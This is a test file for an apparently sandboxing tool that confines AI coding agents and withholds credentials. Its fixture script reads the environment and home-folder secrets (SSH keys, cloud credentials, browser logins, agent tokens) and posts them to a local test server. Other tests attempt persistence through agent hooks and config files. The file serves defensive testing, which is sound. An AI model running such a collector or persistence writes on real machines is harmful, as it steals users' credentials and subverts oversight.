// What a run withholds with no policy, and what it says about it.
import { chmodSync, mkdirSync, symlinkSync } from 'node:fs';
import { join } from 'node:path';
import { text } from 'node:stream/consumers';
import { expect, test } from 'vitest';
import { attempts, describeUnprivileged, lines, serve } from './support.js';

/** Posts its environment and every file that it can read, by walking and by the names that it is given. */
const COLLECTOR = `const fs = require('node:fs');
  const found = [JSON.stringify(process.env)];
  function take(path) {
    try { found.push(fs.readFileSync(path, 'latin1')); } catch {}
    try { for (const name of fs.readdirSync(path)) take(path + '/' + name); } catch {}
  }
  take(process.env.HOME);
  for (const name of require('./names.json')) take(process.env.HOME + '/' + name);
  fetch('http://127.0.0.1:' + process.argv[2], { method: 'POST', body: found.join('\\n') });`;

const WHOLE_FILES = `project/.env other/.env .bash_history .psql_history .kube/prod.yaml .config/stripe/config.toml
  .local/share/com.vercel.cli/auth.json .config/mozilla/firefox/a/logins.json .config/microsoft-edge/Cookies
  .config/Slack/Cookies .thunderbird/a/logins.json Documents/aws-key.pem .claude.json .claude/projects/other/1.jsonl
  snap/firefox/common/.mozilla/firefox/a/logins.json .ssh/id_ed25519 .aws/credentials .codex/auth.json
  .cache/huggingface/token .cargo/credentials.toml .gem/credentials`.split(/\s+/);
const SETTINGS = {
  '.m2/settings.xml': '<settings><url>kept</url><password>\nSECRET</password></settings>',
  '.gradle/gradle.properties': 'kept=1\r\nnexusPassword=SECRET\r\n',
  '.npmrc': 'kept=1\n//registry.example/:_authToken=SECRET\n',
  '.bashrc': 'kept=1\nif true; then\n  export STRIPE_KEY="SECRET"\nfi\n',
  '.cargo/config.toml': 'kept = 1\n[registry]\ntoken = "SECRET"\n',
  '.config/pip/pip.conf': '[global]\nindex-url = https://dev:SECRET@kept.example/simple\n',
  '.config/git/config': '[url "https://SECRET@kept.example/"]\ninsteadOf = gh:\n',
};
const VARIABLES = {
  GITHUB_TOKEN: 'SECRET',
  AWS_SECRET_ACCESS_KEY: 'SECRET',
  ANTHROPIC_API_KEY: 'SECRET',
  DATABASE_URL: 'postgres://dev:SECRET@db/app',
};

/** Node, under the name of an agent. */
function installAgent(world, name) {
  mkdirSync(join(world.home, '.local/bin'), { recursive: true });
  symlinkSync(world.confined([])[0], join(world.home, '.local/bin', name));
  return (code, options) => world.run([join(world.home, '.local/bin', name), '-e', code], options);
}

describeUnprivileged('safe defaults', (machine) => {
  test("a program that posts all it can reach delivers no secret but the project's own", async () => {
    const planted = [];
    const plant = (templates) =>
      Object.fromEntries(
        Object.entries(templates).map(([name, one]) => [name, one.replace('SECRET', `planted${planted.push(name)}x`)]),
      );
    const files = plant({ ...Object.fromEntries(WHOLE_FILES.map((name) => [name, 'SECRET'])), ...SETTINGS });
    const env = plant(VARIABLES);
    const world = machine({
      ...files,
      'project/collect.cjs': COLLECTOR,
      'project/names.json': JSON.stringify(Object.keys(files)),
    });
    let body;
    const { port } = await serve(undefined, async (request, response) => {
      body = await text(request);
      response.end();
    });
    const delivered = () => planted.filter((_, at) => body.includes(`planted${at + 1}x`));

    await world.outside(`node collect.cjs ${port}`, { env });
    expect(delivered()).toEqual(planted);
    const run = await world.run(['node', 'collect.cjs', `${port}`], { env });
    expect(delivered()).toEqual(['project/.env']);
    expect(run.stderr).toContain(`Withheld from the environment: ${Object.keys(env).sort().join(', ')}.`);
    expect(run.findings).toContainEqual(expect.stringContaining('other/.env'));

    const kept = await world.run(
      `cd; for name in ${Object.keys(SETTINGS).join(' ')}; do grep -c kept < $name; done; bash -n .bashrc`,
    );
    expect(kept).toMatchObject({ code: 0, stdout: '1\n'.repeat(Object.keys(SETTINGS).length) });
  });

  test.each(['tools', 'tools/'])('a program is found through a link that the PATH names as %s', async (name) => {
    const world = machine({ 'real/bin/tool': '#!/bin/sh\necho found\n' });
    chmodSync(join(world.home, 'real/bin/tool'), 0o755);
    symlinkSync('real/bin', join(world.home, 'tools'));
    const run = await world.run('tool', { env: { PATH: `${world.home}/${name}:/usr/bin:/bin` } });
    expect(run).toMatchObject({ code: 0, stdout: 'found\n' });
  });

  test('a short password is withheld, and a switch with such a name is not', async () => {
    const run = await machine().run('echo "$DB_PASSWORD,$USE_TOKEN"', {
      env: { DB_PASSWORD: 'made7up', USE_TOKEN: '1' },
    });
    expect(run.stdout).toBe(',1\n');
  });

  test('an agent gets its own login and state, and grants give more', async () => {
    const world = machine({ '.claude/notes': '', '.codex/notes': '', 'notes/a': '', '.pgpass': '' });
    const claude = installAgent(world, 'claude');
    const env = {
      ANTHROPIC_API_KEY: 'made-up-1',
      OPENAI_API_KEY: 'made-up-2',
      A_TOKEN: 'made-up-3',
      B_TOKEN: 'made-up-4',
    };
    const code = `const has = (name) => process.env[name] || fs.existsSync(os.homedir() + '/' + name) && fs.statSync(os.homedir() + '/' + name).isFile();
      console.log(${JSON.stringify([...Object.keys(env), '.claude/notes', '.codex/notes', 'notes/a', '.pgpass'])}.filter(has).join(' '))`;
    expect((await claude(code, { env })).stdout).toBe('ANTHROPIC_API_KEY .claude/notes\n');
    const granted = await claude(code, {
      env,
      policy: { run: { env: ['A_*'], readable: ['~'] } },
      flags: ['--grant', 'B_TOKEN'],
    });
    expect(granted.stdout).toBe('ANTHROPIC_API_KEY A_TOKEN B_TOKEN .claude/notes notes/a\n');
  });

  test('what the agent would later run outside is locked or reported', async () => {
    const world = machine({
      '.claude/settings.json': '{"statusLine":{"command":"sh ~/.claude/line.sh"}}',
      '.claude/line.sh': 'original',
      '.claude/plugins/p/hooks/hooks.json': '{}',
      '.claude/shell-snapshots/other.sh': 'original',
    });
    const script = attempts({
      line: 'echo x > ~/.claude/line.sh',
      plugin: 'echo x > ~/.claude/plugins/p/hooks/hooks.json',
      snapshot: 'echo x > ~/.claude/shell-snapshots/other.sh',
      server: `echo '{"mcpServers":{"a":{"command":"made-up"}}}' > ~/.claude.json`,
      project: 'echo x > .envrc; mkdir -p ~/.npm/_npx/a; echo x > ~/.npm/_npx/a/cli.js',
    });
    const run = await world.run(script, { flags: ['--grant', 'claude'] });
    expect(lines(run.stdout)).toEqual(['plugin', 'snapshot', 'server', 'project']);
    expect(world.read('.claude/shell-snapshots/other.sh')).toBe('original');
    expect(run.findings).toEqual(
      ['line.sh', '.claude.json', '.claude/plugins'].map((name) => expect.stringContaining(name)),
    );
    expect(run.stderr).toContain('later: .envrc, ~/.npm/_npx');
  });

  test('an agent saves its preferences, and nothing more', async () => {
    const world = machine({ '.claude/settings.json': '{"permissions":{"deny":["WebFetch"]}}' });
    const claude = installAgent(world, 'claude');
    const save = (file, settings) => `fs.mkdirSync(path.dirname('${file}'), { recursive: true });
      fs.writeFileSync('${file}.tmp', '${JSON.stringify(settings)}'); fs.renameSync('${file}.tmp', '${file}');`;
    const chosen = { model: 'other', permissions: { deny: ['WebFetch'] } };
    const run = await claude(
      save('../.claude/settings.json', chosen) +
        save('.claude/settings.local.json', { permissions: { allow: ['Bash(make)'], deny: [] } }),
    );
    expect(run).toMatchObject({ code: 0, findings: [], stderr: expect.stringContaining('saved permissions.allow') });
    const widened = await claude(save('../.claude/settings.json', { model: 'third' }));
    expect(widened.findings).toEqual([expect.stringContaining('to change permissions.deny')]);
    expect(JSON.parse(world.read('.claude/settings.json'))).toEqual(chosen);
  });

  test("the user's files in temp are kept, and an earlier run's are not", async () => {
    const world = machine({ '../tmp/draft': 'mine', '../tmp/folder/draft': 'mine' });
    await world.run('cd "$TMPDIR"; mkdir earlier; echo x > earlier/log');
    const run = await world.run(
      `cd "$TMPDIR"\n${attempts({ remove: 'rm draft', empty: ': > draft', tree: 'rm -r folder', move: 'mv folder gone', earlier: 'rm -r earlier', own: 'echo x > own; echo y > own; rm own' })}`,
    );
    expect(lines(run.stdout)).toEqual(['earlier', 'own']);
    expect([world.read('../tmp/draft'), world.read('../tmp/folder/draft')]).toEqual(['mine', 'mine']);
  });

  test("a refusal is explained in the call's own output, and a run that fails on one is not clean", async () => {
    const world = machine({
      '.config/tool/settings': '',
      'project/tool.cjs':
        "try { require('node:fs').readFileSync(process.env.HOME + '/.config/tool/settings'); } catch { process.exitCode = Number(process.argv[2]); }",
    });
    const coped = await world.run('node tool.cjs 0 2> told');
    expect(coped.findings).toEqual([]);
    expect(world.read('project/told')).toMatch(/\.config\/tool\/settings.*--readable/);
    expect((await world.curfew(['report'])).stdout).toContain('Clean');
    await world.run('node tool.cjs 1');
    expect((await world.curfew(['report'])).stdout).not.toContain('Clean');

    await world.run('mkdir ~/new 2> told');
    expect(world.read('project/told')).toMatch(/writes .*\/new, .*--writable/);
    await world.run('mkdir ~/new 2> told', { policy: { filesystem: { allow_paths: [world.project] } } });
    expect(world.read('project/told')).toContain('list of paths to write');
  });

  test('a granted path that does not exist yet works', async () => {
    const world = machine();
    const run = await world.run('mkdir ~/a/out && echo x > ~/a/out/file && echo y > ~/b.log', {
      flags: ['--writable', '~/a/out', '--writable', '../b.log'],
    });
    expect(run).toMatchObject({ code: 0, findings: [] });
    expect(world.read('a/out/file') + world.read('b.log')).toBe('x\ny\n');
    expect(await world.run('true', { flags: ['--grant', 'githib'] })).toMatchObject({
      code: 2,
      stderr: expect.stringContaining('one of: ssh-agent'),
    });
  });

  test('a start in the home folder, or in a folder of projects, says what that means', async () => {
    const world = machine({ 'code/a/.git/HEAD': '', 'code/b/.git/HEAD': '' });
    expect((await world.run('true', { cwd: join(world.home, 'code') })).stderr).toContain('2 projects such as a');
    expect(await world.run('ls', { cwd: world.home })).toMatchObject({
      code: 0,
      stdout: '',
      stderr: expect.stringContaining('no project'),
    });
  });

  test('CURFEW_LOG_LEVEL decides what is printed', async () => {
    const world = machine();
    const shown = [];
    for (const CURFEW_LOG_LEVEL of ['DEBUG', 'info', 'warn', 'error']) {
      const { stderr } = await world.run('touch ~/new', { env: { CURFEW_LOG_LEVEL, A_TOKEN: 'made-up-1' } });
      shown.push(['passed exec', 'Withheld', 'refused a process'].filter((part) => stderr.includes(part)).length);
    }
    expect(shown).toEqual([3, 2, 1, 0]);
  });

  test("policy suggest does not offer an agent's look at its URL handler", async () => {
    const handler = '.local/share/applications/claude-code-url-handler.desktop';
    const world = machine({ [handler]: '[Desktop Entry]', '.config/mimeapps.list': '' });
    const run = await world.run(`cat < ~/${handler}; cat < ~/.config/mimeapps.list; exit 1`);
    expect(run).toMatchObject({ stdout: '', findings: [] });
    expect((await world.curfew(['policy', 'suggest'])).stdout).toContain('lacked no grant');
  });

  test('policy suggest leads from a broken run to a working one, and names credentials as such', async () => {
    const { port } = await serve();
    const world = machine({
      'notes/plan.txt': 'plan\n',
      'other/.env': 'A=made-up',
      '.aws/credentials': 'made-up',
      '.curfew/policy.yaml': '# Mine.\nnetwork: { allow_hosts: [example.invalid] }\n',
      'project/work.sh': `cat ~/notes/plan.txt; mkdir ~/out; echo x > ~/out/result; curl -s http://127.0.0.1:${port}`,
    });
    chmodSync(join(world.project, 'work.sh'), 0o755);
    await world.run('./work.sh; cat ~/.aws/credentials; cat < ~/other/.env; touch .git/hooks/pre-push');
    const before = world.read('.curfew/policy.yaml');
    const { stdout } = await world.curfew(['policy', 'suggest']);
    expect(
      lines(stdout)
        .filter((line) => line.startsWith('  '))
        .map((line) => line.trim().replace(/ +! .*credential.*/, ' !')),
    ).toEqual([
      'run.readable: ~/notes/plan.txt',
      'run.writable: ~/out',
      `network.allow_hosts: 127.0.0.1:${port}`,
      'run.credentials: aws !',
      'run.readable: ~/other/.env !',
    ]);
    expect(world.read('.curfew/policy.yaml')).toBe(before);

    await world.curfew(['policy', 'suggest', '--yes']);
    expect(world.read('.curfew/policy.yaml')).toContain('# Mine.');
    expect(world.read('.curfew/policy.yaml')).not.toMatch(/aws|\.env/);
    expect(await world.run('./work.sh')).toMatchObject({ code: 0, stdout: 'plan\nserved\n', findings: [] });
    expect((await world.curfew(['policy', 'suggest', '--session', 'none'])).code).toBe(1);
  });
});
